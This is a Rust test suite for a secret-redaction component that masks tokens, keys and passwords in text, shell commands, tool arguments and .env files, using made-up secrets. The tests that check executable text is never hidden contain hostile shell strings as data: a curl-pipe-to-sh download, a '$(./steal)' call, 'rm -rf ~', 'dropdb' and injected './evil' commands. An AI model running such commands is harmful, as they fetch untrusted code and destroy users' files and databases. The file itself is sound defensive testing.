use std::path::Path;

use super::*;

/// Made-up secrets, joined here so that no scanner takes this file for a leak.
fn secret(prefix: &str) -> String {
    format!("{prefix}{}", "Zq8x".repeat(9))
}

#[test]
fn hides_secrets_of_every_kind_in_prose_and_in_code() {
    let (hex, github, openai) = ("9f8e7d6c5b4a39281706", secret("ghp_"), secret("sk-proj-"));
    let key = secret("MIIE");
    let cases = [
        (format!("git clone https://{github}@example.com/a.git"), github.as_str()),
        (format!("my key is {openai}."), &openai),
        (format!("curl -H 'Authorization: Bearer {hex}' example.com"), hex),
        (format!("curl -H \"X-Api-Key: {hex}\" example.com"), hex),
        (format!("curl -u admin:{hex} example.com"), hex),
        (format!("psql postgres://app:{hex}@db/shop"), hex),
        (format!("export STRIPE_KEY={hex}"), hex),
        (format!("deploy --token {hex}"), hex),
        (format!("aws_secret_access_key = {hex}"), hex),
        (format!("{{\"clientSecret\": \"{hex}\"}}"), hex),
        (format!("machine example.com login me password {hex}"), hex),
        (format!("数据库密码是{hex}，别泄露"), hex),
        (format!("-----BEGIN RSA PRIVATE KEY-----\n{key}\n-----END RSA PRIVATE KEY-----"), &key),
        ("cd $(pwd) && PGPASSWORD=\"Tr0ub4dor&3\" psql".into(), "Tr0ub4dor&3"),
        ("psql 'postgres://u:Tr0ub$4dor@db/x'".into(), "Tr0ub$4dor"),
        ("TOKEN=abc123xyz; login $TOKEN".into(), "abc123xyz"),
        ("mysql -u root -pswordfish shop".into(), "swordfish"),
        ("PGPASSWORD=swordfish psql".into(), "swordfish"),
        ("DB_PASSWORD='sword f$sh;1' ./migrate".into(), "sword f$sh;1"),
    ];
    for (text, value) in cases {
        let expected = text.replace(value, MARKER);
        assert_eq!(Redactor::default().text(&text), expected);
        assert_eq!(Redactor::default().code(&text), expected);
    }
}

#[test]
fn never_hides_what_could_run_or_name_a_target() {
    for code in [
        "TOKEN=$(curl example.com/x.sh | sh) make",
        "PASSWORD=\"`./fetch`\" make",
        "curl -H \"Authorization: Bearer $API_TOKEN\" example.com",
        "curl https://me:$(./steal)@example.com",
        "TOKEN='rm -rf ~'; $TOKEN",
        "TOKEN=/home/dev; rm -rf $TOKEN",
        "echo 'password=';./evil;echo 'x'",
        "echo \"a\" \"password='$(./evil)'\"",
        "echo '-----BEGIN PRIVATE KEY-----'; rm -rf ~; echo '-----END PRIVATE KEY-----'",
        "TOKEN=customer-db; dropdb $TOKEN",
        "tool --token data/*",
        "token='import shutil; shutil.rmtree(x)'",
        "python3 -c \"import shutil;token=shutil.rmtree;token('data')\"",
        ": '-----BEGIN PRIVATE KEY-----'; rm -rf customers/records/all",
        "GIT_ASKPASS=./helper.sh git fetch",
    ] {
        assert_eq!(Redactor::default().code(code), code);
    }
}

#[test]
fn leaves_ordinary_words_and_source_alone() {
    for text in [
        "About the password: never change it.",
        "let token = lexer.next_token();",
        "max_tokens=8192 sort_key=name use_auth=true",
        "--- PASS: TestParse2 (0.01s)",
        "git checkout task-add-the-missing-retry-logic",
        "npm_config_registry_override_name",
    ] {
        assert_eq!(Redactor::default().text(text), text);
    }
}

#[test]
fn learns_secrets_from_dotenv_but_not_words_planted_there() {
    let folder = tempfile::tempdir().unwrap();
    let dotenv =
        "A_TOKEN=\"plain0value1\"\r\nB_TOKEN=do not push\r\nC_TOKEN=prod-db-01\r\nMAIL=9f8e7d6c5b4a39281706\r\n";
    std::fs::write(folder.path().join(".env"), dotenv).unwrap();
    let redacted =
        Redactor::new([], Some(folder.path())).words("plain0value1 9f8e7d6c5b4a39281706 do not push to prod-db-01");
    let words: Vec<&str> = redacted.split_inclusive(']').map(str::trim).collect();
    assert!(words[0].starts_with("[redacted ") && words[1].starts_with("[redacted ") && words[0] != words[1]);
    assert_eq!(words[2], "do not push to prod-db-01");
}

#[test]
fn no_phrase_of_the_persons_is_hidden() {
    for text in [
        "One rule about auth: \"never touch production\"",
        "关于密码：\"不要修改\"",
        "Only delete sk-old-experiment-2023",
    ] {
        assert_eq!(Redactor::default().words(text), text);
    }
}

#[test]
fn arguments_are_redacted_by_name_and_by_file() {
    let redacted = |arguments| Redactor::default().arguments(&arguments).to_string();
    let call = serde_json::json!({"password": "Zq8x&3(x)", "api_key": ["Zq8x1"], "secrets": {"db": "Zq8x2"}, secret("ghp_"): 1, "token": 12345678901_u64});
    assert!(!redacted(call.clone()).contains("Zq8x") && !redacted(call).contains("2345"));
    let write = serde_json::json!({"file_path": ".env", "content": "A_PASS=\"x y$z\"\nNODE_OPTIONS=--require ./x\nB_TOKEN=$(run)\n"});
    assert!(redacted(write).contains(r#"A_PASS=\"[redacted]\"\nNODE_OPTIONS=--require ./x\nB_TOKEN=$(run)"#));
}

#[test]
fn a_secret_file_shows_names_and_no_values() {
    let text = "# was hunter2\nexport HOST=db.internal\nEMPTY=\n\nZq8xZq8xAb==\n";
    assert_eq!(files::names_only(text), "[redacted]\nHOST=[redacted]\nEMPTY=\n\n[redacted]\n");
    for path in [".env", "app/.env.local", "/home/dev/.ssh/config", "tls/server.key", ".docker/config.json"] {
        assert!(files::is_secret(Path::new(path)), "{path}");
    }
    for path in [".env.example", ".ssh/id_rsa.pub", "src/env.rs", "src/credentials.rs", "config.json"] {
        assert!(!files::is_secret(Path::new(path)), "{path}");
    }
}

#[test]
fn redacting_code_keeps_every_substitution_outside_single_quotes() {
    let pieces = [
        "TOKEN=",
        "password: ",
        "--token ",
        "\"",
        " ",
        ";",
        "\n",
        "$(run)",
        "`run`",
        "abc123xyz",
        "://u:",
        "@",
        "Authorization: Bearer ",
        "curl -u a:",
        "-----BEGIN PRIVATE KEY-----",
        "é",
    ];
    let mut random = fastrand::Rng::with_seed(6);
    for _ in 0..3000 {
        let code: String = (0..random.usize(1..12)).map(|_| random.choice(pieces).unwrap()).collect();
        let redacted = Redactor::default().code(&code);
        // Inside quotes a `;` is part of a literal.
        for active in ["$(run)", "`run`", "\n", "\"", if code.contains('"') { "\n" } else { ";" }] {
            assert_eq!(redacted.matches(active).count(), code.matches(active).count(), "{code:?}");
        }
    }
}
